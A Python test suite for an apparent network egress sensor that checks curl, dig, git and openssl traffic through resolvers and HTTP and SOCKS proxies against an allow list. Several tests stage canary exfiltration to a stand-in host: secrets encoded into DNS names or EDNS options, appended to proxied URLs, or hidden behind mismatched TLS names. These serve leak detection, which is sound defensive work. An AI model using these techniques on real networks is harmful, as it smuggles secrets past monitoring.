"""Real curl, dig, git and openssl, through dnsmasq and proxies: no false alarm, and the right reason for a leak."""
import base64

from tests.live.lab import ALLOWED4, ALLOWED6, OTHER4, OTHER6, RESOLVER4
from tests.live.office import CURL, GIT, GIT4, PROXY4, PROXY_PORT, SECRET, STUB, ZONE, OfficeTest

TABLE = f"""
housekeeping
resolver {RESOLVER4}
api.model.example:80,443
*.pkg.example:443
git.example:443,9418
"""
OPENSSL = "openssl s_client -CAfile cert.pem -verify_return_error </dev/null"
MODEL = "api.model.example"
SOCKS_PORT = 1080


class NamesTest(OfficeTest):
    def play(self, script, *options, rows="", status):
        self.write("allowed.txt", TABLE + rows)
        self.host.sensor("run", "--allow", "allowed.txt", "--canary", "canaries.txt", *options, "--",
                         "sh", "-ec", f"exec >/dev/null; {script}", status=status)
        self.assertEqual(self.value("SELECT command_status FROM runs ORDER BY id DESC LIMIT 1"), 0, script)

    def assert_clean(self, script, *options, rows=""):
        """Returns the (reason, remote address, port, name) of the allowed TCP flows other than lookups."""
        self.play(script, *options, rows=rows, status=0)
        self.assertEqual(self.findings(), set())
        return {row[1:] for row in self.judged("verdict = 'allowed' AND proto = 'tcp' AND reason <> 'lookup'")}

    def assert_leaks(self, script, *leaks, rows=""):
        """Each leak is (reason, remote address, port, name), and there must be no other finding."""
        with self.subTest(script):
            self.play(script, rows=rows, status=1)
            self.assertEqual(self.findings(), {("leak", *leak) for leak in leaks})

    def hits(self):
        return set(self.rows("SELECT canary, encoding, verdict FROM canary_hits JOIN flows ON id = flow_id"
                             " WHERE run_id = (SELECT max(id) FROM runs)"))


class Direct(NamesTest):
    def test_allowed_work_is_clean(self):
        self.serve(self.far, "git.log", [9418], "git", "daemon", "--export-all", f"--base-path={self.dir}/www")
        allowed = self.assert_clean(f"""
            {CURL} -4 https://{MODEL}/ http://{MODEL}/ http://{MODEL}/index.html
            {CURL} -6 --tls-max 1.2 https://API.Model.Example./ http://{MODEL}/
            {CURL} https://files.pkg.example/
            {GIT} clone -q https://git.example/repo.git over-https
            {GIT} clone -q git://git.example/repo.git over-git
            {OPENSSL} -4 -connect {MODEL}:443
            dig {MODEL} A {MODEL} AAAA {MODEL} HTTPS -x {ALLOWED4}
            dig +tcp +keepalive +dnssec +padding=128 +subnet=192.0.2.0/24 files.pkg.example edge.cdn.example""")
        self.assertEqual(allowed, {
            *(("name", address, port, MODEL) for address in (ALLOWED4, ALLOWED6) for port in (80, 443)),
            ("name", ALLOWED4, 443, "files.pkg.example"),
            ("name", GIT4, 443, "git.example"), ("name", GIT4, 9418, "git.example")})

    def test_a_retried_hello_is_clean(self):
        """The server has no key for the first group offered, so the client must say hello again."""
        self.serve(self.far, "tls.log", [8443], "openssl", "s_server", "-www", "-accept", "8443", "-cert", "cert.pem",
                   "-key", "key.pem", "-groups", "P-384")
        allowed = self.assert_clean(f"{OPENSSL} -4 -groups X25519:P-384 -msg -connect {MODEL}:8443 >client.log",
                                    rows=f"{MODEL}:8443")
        self.assertEqual(self.log("client.log").count("ClientHello"), 2)
        self.assertEqual(allowed, {("name", ALLOWED4, 8443, MODEL)})

    def test_search_suffix(self):
        self.use_resolver(self.host, RESOLVER4, search="corp.example\noptions ndots:5")
        script = f"{CURL} -4 https://{MODEL}/"
        self.assert_leaks(script, ("dns-name", RESOLVER4, 53, f"{MODEL}.corp.example"))
        self.assertEqual(self.assert_clean(script, rows="search corp.example"), {("name", ALLOWED4, 443, MODEL)})

    def test_a_short_name_is_completed_by_the_suffix(self):
        self.use_resolver(self.host, RESOLVER4, search="corp.example")
        allowed = self.assert_clean(f"{CURL} http://wiki/", rows="search corp.example\nwiki:80")
        self.assertEqual(allowed, {("name", ALLOWED4, 80, "wiki")})

    def test_an_unlisted_name(self):
        for family, address in ("-4", OTHER4), ("-6", OTHER6):
            self.assert_leaks(f"{CURL} {family} https://drop.example/", ("dns-name", RESOLVER4, 53, "drop.example"),
                              ("no-path", address, 443, "drop.example"))

    def test_an_allowed_name_sent_to_another_address(self):
        for address, target in (OTHER4, OTHER4), (OTHER6, f"[{OTHER6}]"):
            self.assert_leaks(f"dig {MODEL} A {MODEL} AAAA; {CURL} --resolve '{MODEL}:443:{target}' https://{MODEL}/",
                              ("name-unconfirmed", address, 443, MODEL))

    def test_another_tenant_of_an_allowed_address(self):
        self.assert_leaks(f"{OPENSSL} -6 -connect {MODEL}:443 -servername tenant.example",
                          ("name-mismatch", ALLOWED6, 443, "tenant.example"))
        self.assert_leaks(f"{CURL} -4 http://{MODEL}/ --next -4 -H 'Host: tenant.example' http://{MODEL}/",
                          ("name-mismatch", ALLOWED4, 80, "tenant.example"))
        self.assertIn("tenant.example /\n", self.log("web.log"))

    def test_a_hello_without_a_name(self):
        self.assert_leaks(f"{OPENSSL} -4 -connect {MODEL}:443 -noservername",
                          ("name-unconfirmed", ALLOWED4, 443, MODEL))

    def test_git_to_an_unlisted_port(self):
        self.assert_leaks(f"{GIT} ls-remote http://git.example/repo.git", ("no-path", GIT4, 80, "git.example"))

    def test_data_in_a_query(self):
        name = base64.b32encode(SECRET.encode()).decode().lower().rstrip("=") + ".drop.example"
        for transport in "+notcp", "+tcp":
            self.assert_leaks(f"dig {transport} {name} TXT", ("dns-name", RESOLVER4, 53, name))
            self.assertEqual(self.hits(), {("token", "base32", "leak")})
        self.assertEqual(self.log(f"dnsmasq-{RESOLVER4}.log").count(f"query[TXT] {name}"), 2)

    def test_data_beside_an_allowed_query(self):
        self.assert_leaks(f"dig +ednsopt=65001:{SECRET.encode().hex()} {MODEL}", ("not-dns", RESOLVER4, 53, MODEL))
        self.assertEqual(self.hits(), {("token", "plain", "leak")})

    def test_a_canary_on_an_allowed_path(self):
        script = f"{CURL} -u me:{SECRET} http://{MODEL}/"
        self.assert_clean(script)
        self.assertEqual(self.hits(), {("token", "base64", "allowed")})
        self.play(script, "--fail-on", "canary", status=1)


class BehindStub(NamesTest):
    def setUp(self):
        super().setUp()
        self.start_stub()

    def test_allowed_work_is_clean_with_a_cold_and_a_warm_cache(self):
        for _ in "cold", "warm":
            allowed = self.assert_clean(f"{CURL} -6 https://{MODEL}/; {CURL} -4 https://files.pkg.example/",
                                        rows=f"resolver {STUB}")
            self.assertEqual(allowed, {("name", ALLOWED6, 443, MODEL), ("name", ALLOWED4, 443, "files.pkg.example")})
        self.assertIn(f"cached {MODEL}", self.log(f"dnsmasq-{STUB}.log"))

    def test_a_cached_answer_of_an_unlisted_stub_ties_nothing(self):
        self.host.sh(f"dig {MODEL} A {MODEL} AAAA")
        self.assert_leaks(f"{CURL} -4 https://{MODEL}/", ("name-unconfirmed", ALLOWED4, 443, MODEL))

    def test_the_forwarded_query_is_the_leak(self):
        name = f"{SECRET.encode().hex()}.drop.example"
        self.assert_leaks(f"dig {name}", ("dns-name", RESOLVER4, 53, name), rows=f"resolver {STUB}")
        self.assertEqual(self.hits(), {("token", "hex", "leak")})


class InContainer(NamesTest):
    def test_a_resolver_behind_nat_on_loopback(self):
        # Docker's, which asks upstream from outside the container.
        self.need("nft")
        address, port = "127.0.0.11", 45353
        self.serve(self.host, "embedded.log", [port], "dnsmasq", "--no-daemon", "--conf-file=/dev/null", "--no-resolv",
                   "--no-hosts", "--bind-interfaces", f"--listen-address={address}", f"--port={port}", *ZONE)
        self.use_resolver(self.host, address)
        made = self.host.run("nft", "-f", "-", status=None, input=f"""table ip nat {{ chain output {{
            type nat hook output priority -100; meta l4proto {{ tcp, udp }} th dport 53 dnat to {address}:{port}
        }}; }}""")
        self.play("true", status=0)
        if made.returncode != 0 or "tap: nf" not in self.value("SELECT coverage FROM runs"):
            self.skipTest("this needs NAT and the tap")
        script = (f"{CURL} -4 https://{MODEL}/; dig +tcp files.pkg.example; "
                  f"{CURL} --resolve files.pkg.example:443:{ALLOWED4} https://files.pkg.example/")
        for tap in "nflog", "nfqueue":
            self.assertEqual(self.assert_clean(script, "--tap", tap, rows=f"resolver {address}"),
                             {("name", ALLOWED4, 443, MODEL), ("name", ALLOWED4, 443, "files.pkg.example")})
        self.sensor("export", "bundle")
        self.sensor("verify", "bundle")


class ThroughProxy:
    """What holds wherever the proxy is. It passes more than the table allows: tenant.example."""

    def start(self, node, address):
        self.address = address
        self.url = self.start_proxy(node, address, MODEL, "files.pkg.example", "git.example", "tenant.example")
        self.broker = f"broker {address}:{PROXY_PORT}"
        self.curl = f"{CURL} -x {self.url}"

    def allowed_work(self):
        return self.assert_clean(f"""
            {self.curl} https://{MODEL}/ http://{MODEL}/ https://files.pkg.example/
            {GIT} -c http.proxy={self.url} clone -q https://git.example/repo.git copy
            {OPENSSL} -proxy {self.address}:{PROXY_PORT} -connect {MODEL}:443""", rows=self.broker)

    def test_a_refused_tunnel_is_blocked(self):
        self.play(f"! {self.curl} https://drop.example/", "--attempt", "tunnel", rows=self.broker, status=0)
        self.assertEqual(self.findings(), {("blocked", "refused", self.address, PROXY_PORT, "drop.example")})
        self.assertEqual(self.rows("SELECT outcome, layer FROM attempts"), [("blocked", "broker")])
        self.assertNotIn("drop.example", self.log("web.log"))

    def test_going_around_it(self):
        self.assert_leaks(f"{CURL} http://{OTHER4}/", ("no-path", OTHER4, 80, OTHER4), rows=self.broker)


class LocalProxy(ThroughProxy, NamesTest):
    def setUp(self):
        super().setUp()
        self.start(self.host, "127.0.0.1")

    def test_allowed_work_is_clean(self):
        self.assertEqual({(reason, port, name) for reason, _, port, name in self.allowed_work()}, {
            ("name", 443, MODEL), ("name", 80, MODEL), ("name", 443, "files.pkg.example"),
            ("name", 443, "git.example")})

    def test_a_refused_request_is_blocked(self):
        self.play(f"! {self.curl} http://drop.example/{SECRET}", rows=self.broker, status=0)
        self.assertEqual(self.findings(), {("blocked", "refused", self.address, PROXY_PORT, "drop.example")})

    def test_its_upstream_flow_gets_the_verdict(self):
        self.play(f"{self.curl} https://tenant.example/", rows=self.broker, status=1)
        self.assertEqual({(verdict, reason, port, name) for verdict, reason, _, port, name in self.findings()},
                         {("leak", "dns-name", 53, "tenant.example"), ("leak", "no-path", 443, "tenant.example")})

    def test_another_name_inside_an_allowed_tunnel(self):
        self.assert_leaks(f"{self.curl} --connect-to ::files.pkg.example: https://tenant.example/",
                          ("name-mismatch", ALLOWED4, 443, "tenant.example"), rows=self.broker)


class FarProxy(ThroughProxy, NamesTest):
    def setUp(self):
        super().setUp()
        self.start(self.far, PROXY4)

    def test_allowed_work_is_clean(self):
        self.assertEqual(self.allowed_work(), {
            ("broker", PROXY4, PROXY_PORT, name) for name in (MODEL, "files.pkg.example", "git.example")})

    def test_a_refusal_page_could_be_forged_and_is_a_gap(self):
        self.play(f"! {self.curl} http://drop.example/", rows=self.broker, status=3)
        self.assertEqual(self.findings(), {("blocked", "refused", PROXY4, PROXY_PORT, "drop.example")})

    def test_an_unlisted_target_that_it_passes(self):
        for url in "https://tenant.example/", "http://tenant.example/", "http://tenant.example/no-such-page":
            self.assert_leaks(f"{self.curl} --no-fail {url}", ("broker-passed", PROXY4, PROXY_PORT, "tenant.example"),
                              rows=self.broker)
        self.assertEqual(self.log("web.log").count("tenant.example /"), 3)

    def test_another_name_inside_an_allowed_tunnel(self):
        self.assert_leaks(f"{self.curl} --connect-to ::{MODEL}: https://tenant.example/",
                          ("name-mismatch", PROXY4, PROXY_PORT, "tenant.example"), rows=self.broker)


class ThroughSocks:
    """microsocks passes every target."""

    def start(self, node, address):
        self.need("microsocks")
        self.serve(node, "socks.log", [SOCKS_PORT], "microsocks", "-i", address, "-p", SOCKS_PORT,
                   "-u", "me", "-P", "pw")
        self.broker = f"broker {address}:{SOCKS_PORT}"
        self.by_name = f"{CURL} -x socks5h://me:pw@{address}:{SOCKS_PORT}"
        self.by_address = f"{CURL} -x socks5://me:pw@{address}:{SOCKS_PORT}"

    def allowed_work(self):
        return self.assert_clean(f"{self.by_name} https://{MODEL}/ http://{MODEL}/ https://files.pkg.example/",
                                 rows=self.broker)


class LocalSocks(ThroughSocks, NamesTest):
    def setUp(self):
        super().setUp()
        self.start(self.host, "127.0.0.1")

    def test_allowed_work_is_clean(self):
        self.assertEqual({(reason, port, name) for reason, _, port, name in self.allowed_work()},
                         {("name", 443, MODEL), ("name", 80, MODEL), ("name", 443, "files.pkg.example")})

    def test_its_upstream_flow_gets_the_verdict(self):
        self.play(f"{self.by_name} https://drop.example/", rows=self.broker, status=1)
        self.assertEqual({(verdict, reason, port, name) for verdict, reason, _, port, name in self.findings()},
                         {("leak", "dns-name", 53, "drop.example"), ("leak", "no-path", 443, "drop.example")})


class FarSocks(ThroughSocks, NamesTest):
    def setUp(self):
        super().setUp()
        self.start(self.far, PROXY4)

    def test_allowed_work_is_clean(self):
        self.assertEqual(self.allowed_work(),
                         {("broker", PROXY4, SOCKS_PORT, name) for name in (MODEL, "files.pkg.example")})

    def test_an_unlisted_target_that_it_passes(self):
        self.assert_leaks(f"{self.by_name} http://drop.example/?{SECRET}",
                          ("broker-passed", PROXY4, SOCKS_PORT, "drop.example"), rows=self.broker)
        self.assertEqual(self.hits(), {("token", "plain", "leak")})
        self.assertIn(f"drop.example /?{SECRET}", self.log("web.log"))

    def test_targets_given_by_address(self):
        for address, url in (OTHER4, f"http://{OTHER4}/"), (OTHER6, f"http://[{OTHER6}]/"):
            script = f"{self.by_address} {url}"
            self.assert_leaks(script, ("broker-passed", PROXY4, SOCKS_PORT, address), rows=self.broker)
            self.assertEqual(self.assert_clean(script, rows=f"{self.broker}\n{address}"),
                             {("broker", PROXY4, SOCKS_PORT, address)})

    def test_a_name_that_the_client_looks_up_itself(self):
        allowed = self.assert_clean(f"{self.by_address} https://{MODEL}/", rows=self.broker)
        self.assertEqual({row[:3] for row in allowed}, {("broker", PROXY4, SOCKS_PORT)})

    def test_another_name_inside_an_allowed_tunnel(self):
        self.assert_leaks(f"{self.by_name} --connect-to ::{MODEL}: https://tenant.example/",
                          ("name-mismatch", PROXY4, SOCKS_PORT, "tenant.example"), rows=self.broker)
